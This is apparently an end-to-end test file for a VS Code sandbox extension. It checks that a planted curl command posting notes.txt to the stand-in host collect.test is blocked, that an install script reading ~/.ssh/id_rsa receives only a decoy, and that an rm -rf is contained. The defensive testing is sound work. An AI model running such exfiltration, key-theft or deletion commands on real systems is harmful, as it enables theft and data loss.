import { existsSync } from 'node:fs';
import { join } from 'node:path';
import { afterAll, afterEach, beforeAll, expect, test } from 'vitest';
import { describeInEditor } from '../support/editor-suite';
import { createFixture, writeFiles, type Fixture } from '../support/fixture';
import { startNetwork } from '../support/network';
import { STORIES, STORY_FILES } from '../support/stories';
import type { Editor } from '../support/vscode';

describeInEditor('in VS Code', (openEditor) => {
  let network: Awaited<ReturnType<typeof startNetwork>>;
  let box: Fixture;
  let editor: Editor;

  const isRed = () => editor.statusItem().evaluate((item) => item.classList.contains('error-kind'));
  const onHost = (path: string) => existsSync(join(box.root, path));

  async function play(story: keyof typeof STORIES) {
    const { line } = STORIES[story];
    await editor.begin('bulkhead.run', line);
    const finished = () => box.events().some(({ code, command }) => code === 'command-finished' && command === line);
    await expect.poll(finished).toBe(true);
  }

  beforeAll(async () => {
    network = await startNetwork();
    const policy = { network: { allow: ['allowed.test'], unlisted: 'block' } };
    box = await createFixture({ git: true, files: STORY_FILES, env: network.env, policy });
    writeFiles(box.home, { '.ssh/id_rsa': 'the real key' });
    editor = await openEditor(box);
  });

  afterEach(async ({ task }) => {
    await editor.screenshot(`story-${task.name.slice(0, 24)}`);
    await editor.tidy();
    await box.client.call('alerts.dismiss', {});
    await expect.poll(isRed).toBe(false);
  });

  afterAll(async () => {
    await box?.dispose();
    await network?.close();
  });

  test('a planted command cannot post a file to an unlisted host, and is counted without an interruption', async () => {
    const origin = await network.origin(['collect.test', 'allowed.test']);
    await play('a planted command');
    expect(origin.connections).toBe(0);
    await expect.poll(() => editor.terminalText()).toContain('collect.test is not on the allow list');
    await editor.statusItem().locator('.codicon-circle-slash').waitFor();
    const blocked = await editor.view('bulkhead.blocked', 'Blocked network attempts');
    await editor.row(blocked, 'collect.test').waitFor();
    await editor.row(blocked, 'curl -sS --data-binary @notes.txt').waitFor();
    expect(await isRed()).toBe(false);
    expect((await box.run('curl -sS https://allowed.test')).stdout).toBe('hello from allowed.test');
  });

  test('an install script finds only a decoy, its git hook is held, and the rest is undone with a click', async () => {
    await play('an install script');
    expect(onHost('.git/hooks/pre-commit')).toBe(false);
    expect(box.read('taken.txt')).toContain('OPENSSH PRIVATE KEY');
    expect(box.read('taken.txt')).not.toContain('the real key');
    await expect.poll(isRed).toBe(true);
    await editor.notification('.git/hooks/pre-commit');
    const alert = await editor.notification('went looking for keys in ~/.ssh/id_rsa');
    await expect
      .poll(() => alert.getByRole('button').allInnerTexts())
      .toEqual(expect.arrayContaining(['Stop Sandbox', 'Undo Command', 'Details']));
    expect(box.events().find(({ code }) => code === 'decoy-read')?.process).toMatch(/^node setup\.js ← .*npm install/);
    await editor.screenshot('story-alerts');

    await editor.clickNotification('went looking for keys', 'Undo Command');
    await expect.poll(() => onHost('taken.txt')).toBe(false);
    await expect.poll(() => box.read('package.json')).toBe(STORY_FILES['package.json']);
    await box.cli(['discard']);
  });

  test('an accidental rm -rf leaves the project whole, and discarding it mends the sandbox', async () => {
    await play('an accidental rm -rf');
    for (const [path, content] of Object.entries(STORY_FILES)) expect(box.read(path)).toBe(content);
    await editor.notification('The deletion of');
    expect(await isRed()).toBe(false);
    await box.cli(['discard']);
    expect((await box.run('cat notes.txt')).stdout).toBe('private notes');
  });
});
